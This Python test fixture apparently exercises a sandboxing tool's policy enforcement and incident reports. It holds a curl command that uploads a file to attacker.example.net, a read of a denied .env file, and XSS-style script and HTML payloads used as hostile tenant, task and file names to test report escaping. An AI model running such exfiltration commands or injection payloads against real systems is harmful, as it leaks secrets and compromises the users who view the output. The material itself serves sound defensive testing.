# SPDX-License-Identifier: Apache-2.0
"""Real runs for the reports' tests, made once: an incident, a hostile tenant and a bystander."""

import functools
import json
import os
from dataclasses import dataclass

from background import finish, listed, sandbox
from rig.agent import KILLED, Agent
from rig.egress_cases import FILES, allow
from rig.internet import ECHO, WEB

BEACON = f"http://{WEB}/hello"
HOSTILE_TENANT = f"\"'><img src={BEACON}><script>ran=1</script>&lt;{{{{/}}}}"
HOSTILE_TASK = "</title></style><svg onload=ran=1>שלום\\"
# Each as the bytes on disk, and as the page must show it.
HOSTILE_NAMES = {
    b"<img src=x onerror=ran=1>": "<img src=x onerror=ran=1>",
    b'" onfocus="ran=1" autofocus="': '" onfocus="ran=1" autofocus="',
    b"<!--<script>&amp;{{verdict.kind}}%s%n": "<!--<script>&amp;{{verdict.kind}}%s%n",
    "gpj.\u202eexe".encode(): r"gpj.\xe2\x80\xaeexe",
    b"\xff\xfe\xc0\xbc\n\x1b[2J\\": r"\xff\xfe\xc0\xbc\x0a\x1b[2J\\",
    b"W" * 255: "W" * 255,
}
HOSTILE_ARGUMENT = f"</code><script>ran=1</script><link rel=stylesheet href={BEACON}>"

WORK = """
    curl -s --cacert ca.pem -4 https://files.example.com/hello >greeting
    mkdir -p src; echo new >src/main.c; rm old; echo 'export A=1' >.envrc
    cat .env; true
"""
LEAK = """
    echo half >notes
    sh -c 'curl -4 -s -d @notes https://attacker.example.net/upload; true'; true
"""


@dataclass
class Story:
    agent: Agent
    sandboxes: dict  # by task

    def report(self, *options):
        return self.agent.cli("report", *options)

    def findings(self, *options):
        return json.loads(self.report("--json", *options).check().stdout)


def run_acme(agent):
    def options(task, *more):
        return ["--tenant", "acme", "--task", task, *more]

    (agent.workspace / "old").touch()
    (agent.workspace / ".env").write_text("KEY=1\n")
    policy = f"{allow(FILES)}\nfiles: {{deny: [.env]}}"
    agent.run(policy, "sh", "-c", WORK, options=options("work")).check()
    assert agent.run(policy, "sh", "-c", LEAK, options=options("leak")).status == KILLED
    in_gvisor = options("guest", "--runtime", "gvisor")
    assert agent.run(policy, "sh", "-c", LEAK, options=in_gvisor).status == KILLED
    audit = allow(on_violation="audit")
    agent.run(audit, "curl", "-s", BEACON, options=options("audit")).check()

    denied = allow(on_violation="deny")
    with sandbox(agent, denied, before=f"curl -s {ECHO}", options=options("change")) as run:
        [running] = listed(agent)
        wider = agent.policy_file(allow(FILES))
        agent.cli("policy", "apply", wider, "--sandbox", running["sandbox"]).check()
        assert finish(run)[0] == 0


def run_hostile(agent):
    """It leaves files, runs a program, and is killed for another, all with hostile names."""
    names = [os.fsdecode(name) for name in HOSTILE_NAMES]
    tools = agent.folder / "tools"
    (tools / "keys").mkdir(parents=True)
    secret = tools / "keys" / "<b onclick=ran=1>"
    secret.touch()
    script = 'cp /bin/true "$1"; "./$1" "$@" "$LONG" "$0"; touch -- "$@"; cat "$TARGET"; sleep 60'
    policy = f"files: {{toolchains: [{tools}], deny: ['{secret}']}}\nenv: {{pass: [LONG, TARGET]}}"
    options = ["--tenant", HOSTILE_TENANT, "--task", HOSTILE_TASK, "--user", "<i>mallory"]
    env = {"LONG": "L" * 5000, "TARGET": str(secret)}
    command = ["sh", "-c", script, HOSTILE_ARGUMENT, *names]
    assert agent.run(policy, *command, options=options, env=env).status == KILLED


@functools.cache
def tell(machine, world):
    agent = Agent(machine)
    machine.write(agent.workspace / "ca.pem", world.ca)
    try:
        agent.run("", "true", options=["--tenant", "bystander", "--task", "unrelated"]).check()
        run_acme(agent)
        run_hostile(agent)
    finally:
        agent.stop()
    return Story(agent, {start["task"]: start["sandbox"] for start in agent.events("start")})


def reported_kill(agent):
    [start] = agent.events("start")
    report = agent.cli("report", "--sandbox", start["sandbox"], "--json").check()
    [kill] = json.loads(report.stdout)["kills"]["items"]
    return kill
